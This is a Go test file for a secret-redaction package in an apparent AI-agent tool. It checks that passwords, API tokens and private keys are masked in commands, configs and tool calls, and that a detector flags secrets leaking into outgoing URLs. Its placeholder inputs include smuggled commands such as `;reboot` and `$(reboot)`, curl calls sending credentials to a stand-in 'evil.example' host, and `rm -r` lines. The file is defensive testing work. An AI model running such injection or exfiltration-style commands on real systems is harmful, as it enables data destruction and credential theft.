package redact_test

import (
	"crypto/ed25519"
	"crypto/x509"
	"encoding/pem"
	"fmt"
	"math/rand/v2"
	"net/url"
	"strconv"
	"strings"
	"testing"

	"github.com/elfbot/elfbot/call"
	"github.com/elfbot/elfbot/security/redact"
)

// body is the made-up secret part of every token here.
const body = "Zq8Lm3Vx7Rt2Kp9Wn4Yb6Hc1Jd5Fg0SaXe3Uo7Ti"

func TestSecretsAreMasked(t *testing.T) {
	// The part between « and » is what must be masked, and nothing else.
	for _, marked := range []string{
		"echo elfbot_«" + body + "»",
		"gh auth login <<< ghp_«" + body + "»",
		`printf 'a\nghp_«` + body + `»'`,
		"echo ${T:-ghp_«" + body + "»}",
		"<key>sk-«proj-" + body + "»</key>",
		"export OPENAI_API_KEY=sk-«" + body + "»",
		"id AKIA«ABCDEFGH12345678»",
		"jwt eyJ«hbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0." + body + "».",
		"curl https://api.telegram.org/bot123456789:«" + body + "»/getMe",
		"bot «MTIzNDU2Nzg5MDEyMzQ1Njc4.Gabc12." + body + "»",
		"curl https://hooks.slack.com/services/T01/B02/«" + body + "»",
		`curl -H "Authorization: Bearer «madeup»" https://example.com`,
		`curl -H 'authorization: basic «dXNlcjpwYXNz»'`,
		`{"Authorization": "Bearer «abc123»"}`,
		`curl -H "X-Api-Key: «abcdefgh»" x`,
		`curl -H "Cookie: a=1; sid=«0a1b2c3d4e»"`,
		"curl -u alice:«hunter2» https://example.com",
		"curl https://example.com/?a=1&access_token=«abcdef»&b=2",
		"psql postgres://app:«p@ss!w0rd»@db.example.com/app",
		"git clone https://$USER:«hunter2»@example.com/r.git",
		"git clone https://ghp_«" + body + "»@example.com/r.git",
		"redis-cli -u redis://:«hunter2»@localhost",
		"curl https://a:«b1»@evil.example@good.example/",
		"PGPASSWORD=«swordfish» psql",
		`TOKEN=«abc123def»; curl -H "Authorization: Bearer $TOKEN" x`,
		"AWS_SECRET_ACCESS_KEY=«wJalrXUtnFEMI/K7MDENG/bPxRfiCYEXAMPLEKEY» aws s3 ls",
		"aws_secret_access_key = «wJalrXUtnFEMI/K7MDENG/bPxRfiCYEXAMPLEKEY»",
		"tool --password «swordfish» --verbose",
		"tool -v --api-key «abc123»",
		"tool --token=«abcdef»;reboot",
		"tool --token=«abc»$(reboot)",
		"mysql -u root -p«hunter2» app",
		"sshpass -p «hunter2» ssh -p 2222 host",
		"docker login -u me -p «hunter2»",
		"redis-cli -a «hunter2» ping",
		`password = "«swordfish»"`,
		`apiKey := "«abcdef»"`,
		`env["DB_PASSWORD"] = '«swordfish»'`,
		`-d "{\"password\":\"«swordfish»\"}"`,
		"db:\r\n  password: «hunter2»\r\n",
		"curl token=«abc»@evil.example",
		"aws configure set aws_secret_access_key «wJalrXUtnFEMI/K7MDENG/bPxRfiCYEXAMPLEKEY»",
		"aws configure set aws_session_token «swordfish» --profile a",
		"npm config set //registry.example.com/:_authToken «hunter2abc»",
		"git config --global github.token «hunter2abc»",
		`setx API_KEY "«swordfish»"`,
		"ENV API_KEY «hunter2abc»",
		"machine example.com login me password «hunter2abc»",
		"machine example.com\n  password «hunter2abc»\n",
		"redis-cli CONFIG SET requirepass «hunter2abc»",
		"gh secret set API_KEY --body «swordfish»",
		`gh secret set DEPLOY -R a/b -b "«hunter2»"`,
		"gh secret set DEPLOY --body=«hunter2»",
		"az keyvault secret set --name db --value «hunter2»",
		"aws ssm put-parameter --name /db/password --value «hunter2»",
		"aws secretsmanager create-secret --name db --secret-string «hunter2»",
		"kubectl create secret generic db --from-literal=dsn=«hunter2»",
		"echo «hunter2» | docker login -u me --password-stdin",
		`printf '%s' "«hunter2»" | gh secret set DEPLOY`,
		"keytool -list -storepass «hunter2»",
		"openssl rsa -passin pass:«hunter2»",
		"sqlcmd -U sa -P «hunter2»",
		`ConvertTo-SecureString "«swordfish»" -AsPlainText`,
		"ALTER USER app PASSWORD '«swordfish»';",
		`psql -c "alter role app with encrypted password '«swordfish»'"`,
		`sudo -u postgres psql -c 'ALTER USER app PASSWORD '\''«swordfish»'\'''`,
		"CREATE ROLE app\n  PASSWORD '«swordfish»'",
		"CREATE USER 'a'@'%' IDENTIFIED WITH caching_sha2_password BY '«swordfish»';",
		"SET PASSWORD FOR a = PASSWORD('«swordfish»')",
		"Server=db;Uid=sa;Pwd=«hunter2»;",
		`const apiKey: string = "«swordfish»"`,
		`api_key: str | None = '«swordfish»'`,
		`let password: &str = r"«swordfish»";`,
		`var apiKey string = "«swordfish»"`,
		`char password[] = "«swordfish»";`,
		`#define API_KEY "«swordfish»"`,
		`$password = "«swordfish»";`,
		`db.setPassword("«swordfish»")`,
		`os.Setenv("API_KEY", "«hunter2abc»")`,
		`process.env.API_KEY ?? "«hunter2abc»"`,
		"<password>«swordfish»</password>",
		"<wsse:Password Type=\"text\">\n  «hunter2»\n</wsse:Password>",
		`<add key="ApiKey" value="«swordfish»"/>`,
		"<key>password</key>\n<string>«swordfish»</string>",
		"- name: DB_PASSWORD\r\n  value: «swordfish»\r\n- name: PORT\r\n  value: http1",
		"- name: PORT\n  value: http1\n- value: \"«swordfish»\"\n  name: DB_PASSWORD",
		`{"name": "DB_PASSWORD", "value": "«swordfish»"}`,
		"variable \"db_password\" {\n  default = \"«swordfish»\"",
		`["--password","«swordfish»"]`,
		"run([\"tool\", \"--password\",\n  \"«swordfish»\"])",
		"@@\n-ghp_«" + body + "»",
		"@@\n------BEGIN PRIVATE KEY-----\n-«" + body + "»\n------END PRIVATE KEY-----",
		"https://example.com/a?sig=«" + body + "»&b=1",
	} {
		text := strings.NewReplacer("«", "", "»", "").Replace(marked)
		head, rest, _ := strings.Cut(marked, "«")
		_, tail, _ := strings.Cut(rest, "»")
		want := head + redact.Mask + tail
		if got := redact.Text(text); got != want {
			t.Errorf("got  %q\nwant %q", got, want)
		}
		if again := redact.Text(want); again != want {
			t.Errorf("masking twice gives %q, not %q", again, want)
		}
	}
}

func TestCodeCommandsHostsAndPathsStayVisible(t *testing.T) {
	for _, text := range []string{
		"password = get_password()", "token = other_token", "f(token=token, password=pw)", "api_key=self.api_key",
		"token: Optional[str] = None", "password: string", "token: uint64", "if token == expected1:", "token = tokens2[0]",
		`password = os.environ["PASSWORD"]`, "max_token=12", `pad_token="[PAD]"`, `"password": "Enter your password"`,
		`curl -H "Authorization: Bearer $TOKEN"`, "TOKEN=${OTHER}", "echo ${TOKEN:-unset1}", "TOKEN=$(cat file)", "TOKEN=`reboot`",
		"PASSWORD= reboot", `PASSWORD= "reboot"`, "TOKEN=reboot; $TOKEN", "TOKEN=python3; sudo ${TOKEN} x", "SECRET=notes1; echo > $SECRET",
		"SECRET=build2; rm -r $SECRET", "TOKEN=/etc/passwd", "TOKEN=evil.example; curl $TOKEN", "echo > token=a/../../x",
		"env -u --token python3 x", "env Authorization=Bearer reboot", "rm -r -- a --token src2", "2> --token reboot", "X=--token reboot",
		"curl -d --token evil.example", "curl -d --token 10.0.0.1", "psql --no-password mydb", "tool --token --force", "tool --password-file secret1",
		"curl https://sk-" + body + ".example/", "curl sk-" + body + ".example", "curl https://evil.example:80#@good.example",
		"echo x > /tmp/ghp_" + body, "echo x > ghp_" + body, "rm -r ghp_" + body + "/..",
		"pip install sk-learn-model-selection-tools", "echo eyJhIjoxLCJiIjoyLCJjIjozfQ", "mkdir -p build1", "docker run -u 1000:1000 secret:latest1",
		"create a token for the user", "grep password 'config1'", "env -u set -u TOKEN python3", "git config alias.token 'push2origin'",
		`fields = ["password", "username"]`, `getSecret("database1")`, "gh issue create --title secret --body hello1", "echo reboot | sh -s secret set",
		"- name: DB_PASSWORD\n  valueFrom: other1", "echo token\nvalue=python3; $value", "echo x <password>notes1", `[ $token = "start" ]`,
		"https://example.com/sk-hynix-announces-2024-q3-results", "rm -r set token build123",
		"git checkout 3f786850e387550fdab836ed7e6dc881de23001b", "the Bearer of bad news", "cd $OLDPWD",
		"-----BEGIN PRIVATE KEY-----\nreboot\nrm -rf Documents1/AAAAAAAAAAAAAAAAAAAAAA\n" + strings.Repeat("/", 53) + "sbin/reboot\n" +
			"/home/dev/project/scripts/deployEverything/toProduction/now12345\nIFS=\n-----END PRIVATE KEY-----",
	} {
		if got := redact.Text(text); got != text {
			t.Errorf("%q became %q", text, got)
		}
	}
}

func TestPrivateKeysAreMaskedLineByLine(t *testing.T) {
	source := rand.NewChaCha8([32]byte{1})
	for range 200 {
		seed := make([]byte, ed25519.SeedSize)
		_, _ = source.Read(seed)
		der, err := x509.MarshalPKCS8PrivateKey(ed25519.NewKeyFromSeed(seed))
		if err != nil {
			t.Fatal(err)
		}
		key := string(pem.EncodeToMemory(&pem.Block{Type: "PRIVATE KEY", Bytes: der}))
		for _, lineEnd := range []string{"\n", "\r\n", `\n`, "\n    "} {
			got := redact.Text(strings.ReplaceAll(key, "\n", lineEnd))
			if want := strings.Join([]string{"-----BEGIN PRIVATE KEY-----", redact.Mask, "-----END PRIVATE KEY-----", ""}, lineEnd); got != want {
				t.Fatalf("got %q", got)
			}
		}
	}
}

func TestRequestIsMaskedAtAnyDepthAndTheOriginalIsKept(t *testing.T) {
	r, err := call.Parse([]byte(`{"tool":"mcp__db__open","reason":"use ghp_` + body + `","input":{"n":12345678901234567890,"path":"ghp_` + body + `",
		"a":[{"Password":"correct horse","api_key":"abcdef","token":"$(reboot)","page_token":"abc123"}],"headers":{"Authorization":"Bearer abc"}}}`))
	if err != nil {
		t.Fatal(err)
	}
	before := r.Input.Canonical()
	masked, held := redact.Request(r)
	want := `{"a":[{"Password":"[masked]","api_key":"[masked]","page_token":"abc123","token":"$(reboot)"}],` +
		`"headers":{"Authorization":"Bearer [masked]"},"n":12345678901234567890,"path":"ghp_` + body + `"}`
	if got := masked.Input.Canonical(); got != want || !held || masked.Reason != "use ghp_[masked]" {
		t.Errorf("got %s, reason %q, held %v", got, masked.Reason, held)
	}
	if r.Input.Canonical() != before {
		t.Error("the original changed")
	}
	if _, held := redact.Request(call.Request{Tool: "Bash", Input: call.TextInput("command", "npm test")}); held {
		t.Error("a plain call is said to hold a secret")
	}
}

func mask(t *testing.T, body string) call.Request {
	t.Helper()
	r, err := call.Parse([]byte(body))
	if err != nil {
		t.Fatal(err)
	}
	masked, _ := redact.Request(r)
	return masked
}

func TestNeighboursInJSONMarkASecret(t *testing.T) {
	for input, want := range map[string]string{
		`{"args":["--password","swordfish","app"]}`:                      `{"args":["--password","[masked]","app"]}`,
		`{"argv":["mysql","-u","root","-phunter2"]}`:                     `{"argv":["mysql","-u","root","-p[masked]"]}`,
		`{"argv":["gh","secret","set","A","--body","swordfish"]}`:        `{"argv":["gh","secret","set","A","--body","[masked]"]}`,
		`{"argv":["env","-u","--token","python3"]}`:                      `{"argv":["env","-u","--token","python3"]}`,
		`{"args":["-u","--token","python3"],"command":"env"}`:            `{"args":["-u","--token","python3"],"command":"env"}`,
		`{"name":"DB_PASSWORD","value":"swordfish"}`:                     `{"name":"DB_PASSWORD","value":"[masked]"}`,
		`{"env":[{"value":"abc", "key":"API_KEY"}, {"value": "plain"}]}`: `{"env":[{"key":"API_KEY","value":"[masked]"},{"value":"plain"}]}`,
		`{"db":{"password":12345678,"port":5432}}`:                       `{"db":{"password":"[masked]","port":5432}}`,
		`{"seen":{"ghp_` + body + `":1}}`:                                `{"seen":{"ghp_[masked]":1}}`,
		`{"ghp_` + body + `":1,"ghp_[masked]":2}`:                        `{"ghp_[masked]":2,"ghp_[masked]#1":1}`,
	} {
		if got := mask(t, `{"tool":"mcp__a__b","input":`+input+`}`).Input.Canonical(); got != want {
			t.Errorf("got  %s\nwant %s", got, want)
		}
	}
}

func TestLinksAreMaskedAndNoneIsLost(t *testing.T) {
	links := mask(t, `{"tool":"Read","input":{"path":"a"},"links":{"/a/ghp_`+body+`":"/b/ghp_`+body+`/c","/a/ghp_`+body+`2":"/d"}}`).Links
	if len(links) != 2 || links["/a/ghp_[masked]"] != "/b/ghp_[masked]/c" {
		t.Errorf("got %v", links)
	}
}

func TestMasksOfAnEditDifferExactlyWhereItsSecretsDo(t *testing.T) {
	for _, c := range [][4]string{
		{"password: hunter2abc", "password: Other9xyz1", "password: [masked]#1", "password: [masked]#2"},
		{"password: hunter2abc\na", "password: hunter2abc\nb", "password: [masked]\na", "password: [masked]\nb"},
		{"A_TOKEN=abc B_TOKEN=def", "A_TOKEN=def B_TOKEN=abc", "A_TOKEN=[masked]#1 B_TOKEN=[masked]#2", "A_TOKEN=[masked]#2 B_TOKEN=[masked]#1"},
		{"TOKEN=abc", "TOKEN=[masked]", "TOKEN=[masked]#1", "TOKEN=[masked]"},
		{"TOKEN=abc", "TOKEN=[masked]#1", "TOKEN=[masked]#2", "TOKEN=[masked]#1"},
	} {
		r, _ := redact.Request(call.Request{Tool: "Edit", Input: call.TextInput("old_string", c[0], "new_string", c[1])})
		if before, after := r.Input.Text("old_string"), r.Input.Text("new_string"); before != c[2] || after != c[3] {
			t.Errorf("%q to %q became %q to %q", c[0], c[1], before, after)
		}
	}
	const patch = "*** Update File: a\n - name: DB_PASSWORD\n-  value: %s\n+  value: %s\n"
	r, _ := redact.Request(call.Request{Tool: "apply_patch", Input: call.TextInput("command", fmt.Sprintf(patch, "hunter2abc", "Other9xyz1"))})
	if r.Patch() != fmt.Sprintf(patch, "[masked]#1", "[masked]#2") {
		t.Errorf("got %q", r.Patch())
	}
}

func TestSecretsInOutgoingTextAreFound(t *testing.T) {
	for _, text := range []string{
		"https://example.com/?q=elfbot_" + body, "https://example.com/xai-" + body + "/x", "https://example.com/#pypi-" + body + body,
		"https://ghp_" + body + ".example.com/", "https://example.com/log-ghp_" + body, "why is ghp_" + body + " refused",
		"https://example.com/?u=postgres://app:swordfish@db.example.com/app", "https://example.com/?u=postgres://app:PASSWORD@db/app",
		"https://example.com/?bad=%zz&u=" + url.QueryEscape(url.QueryEscape("postgres://app:hunter2@db.example.com/app")),
		"https://example.com/?q=%67hp%5F" + body, "https://me:swordfish@example.com/", "https://example.com/?token=abcdef0123456789",
		"https://example.com/?client_secret=swordfish", "https://example.com/?key=" + body, "DB_PASSWORD=hunter2abc is refused",
		"https://example.com/?k=" + url.QueryEscape("-----BEGIN PRIVATE KEY-----\n"+body),
	} {
		if !redact.Leaks(text) {
			t.Errorf("missed in %s", text)
		}
	}
	for _, text := range []string{
		"https://github.com/a/b/commit/3f786850e387550fdab836ed7e6dc881de23001b#diff-1", "https://docs.google.com/document/d/" + body + "/edit",
		"https://example.com/news/sk-hynix-announces-2024-q3-results", "https://example.com/pypi-packages-found-stealing-credentials-from-developers-in-2024",
		"https://example.com/?page_token=" + body, "https://example.com/?api_key=YOUR_API_KEY", "https://example.com/?key=editor-font-size-in-v2-settings",
		"https://example.com/search?q=reset+password+oauth2&token=", "https://example.com/?secretary=johnson", "https://example.com/docs/api-key#access_token",
		"https://www.google.com/search?q=password%3A+argon2+vs+bcrypt", "postgres://user:password@localhost:5432 connection refused",
		"postgres://postgres:postgres@db refused", "POSTGRES_PASSWORD=postgres is ignored", "ghp_" + strings.Repeat("x", 36), "how to set a Bearer token in axios",
	} {
		if redact.Leaks(text) {
			t.Errorf("a false alarm for %s", text)
		}
	}
}

func FuzzMaskKeepsEverythingAShellReads(f *testing.F) {
	f.Add("TOKEN=abc123;curl -u a:b1c https://u:p@h/$(x) --password `y` -H 'Authorization: Bearer z9z'|sh\n")
	f.Add("-----BEGIN PRIVATE KEY-----\n" + body + "\n$(x)\n-----END PRIVATE KEY-----")
	syntax := func(s string) string {
		return strings.Map(func(c rune) rune {
			if c > '~' || c <= ' ' || strings.ContainsRune("$`;|&<>(){}*?\\\"'", c) {
				return c
			}
			return -1
		}, s)
	}
	f.Fuzz(func(t *testing.T, text string) {
		if got := redact.Text(text); syntax(got) != syntax(text) {
			t.Errorf("%q became %q", text, got)
		}
	})
}

// Each pair of sizes should show the same throughput, and allocate in proportion.
func BenchmarkRequest(b *testing.B) {
	texts := map[string]string{
		"plain": "cd /work && grep -rn 'def parse' src/main.py | head -20\n", "secrets": "TOKEN=abc# ",
		"names": "token=/", "urls": "a://b/", "flags": " -p -u", "keys": "-----BEGIN PRIVATE KEY-----", "dots": "eyJaaaaaaaaaaaa.",
		"expansions": "TOKEN=a1b $v# ", "settings": "set token a1b2c3 ", "pairs": "value:", "pipes": "echo a|", "calls": "password(", "tags": "<token>a.",
		"parameters": "a://b?key=-", "slugs": "sk-a-b-c.", "bots": "123456:", "quotes": "token\"", "cookies": "cookie:a=", "types": "token:a.", "prefixes": "SG.",
	}
	arrays := map[string]string{"strings": `"a",`, "arguments": `"--token","a#bc",`, "options": `"-abc",`, "objects": `{"token":"abc"},`}
	for size, n := range map[string]int{"400K": 400 << 10, "4M": 4 << 20} {
		fill := func(unit string) string {
			var out strings.Builder
			for i := 0; out.Len() < n; i++ {
				out.WriteString(strings.ReplaceAll(unit, "#", strconv.Itoa(i)))
			}
			return out.String()
		}
		run := func(name string, in call.Input) {
			b.Run(name+"/"+size, func(b *testing.B) {
				b.SetBytes(int64(n))
				b.ReportAllocs()
				for b.Loop() {
					redact.Request(call.Request{Tool: "Edit", Input: in})
				}
			})
		}
		for name, unit := range texts {
			run(name, call.TextInput("old_string", fill(unit)))
		}
		for name, unit := range arrays {
			run(name, call.Input{"a": []byte("[" + fill(unit) + "0]")})
		}
	}
}
